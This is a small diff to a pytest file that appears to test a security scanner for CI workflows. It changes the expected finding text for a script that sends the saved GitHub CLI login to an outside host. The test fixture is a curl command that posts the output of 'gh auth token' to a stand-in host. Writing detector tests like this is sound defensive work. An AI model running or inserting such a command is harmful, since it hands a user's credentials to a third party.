@@ -19,7 +19,7 @@ def workflow(run):
 @pytest.mark.parametrize("program", ["gh", "/usr/bin/gh"])
 def test_a_program_prints_its_token_whatever_path_it_is_called_by(program):
     found = titles({"a.sh": f'curl -d "$({program} auth token)" {HOST}\n'})
-    assert "Sends GH_TOKEN to in.parts.invalid, which did not issue it" in found
+    assert "Sends the login that gh has saved to in.parts.invalid, which did not issue it" in found
 
 
 @pytest.mark.parametrize("opening", ["", "|\n          ls\n          "])
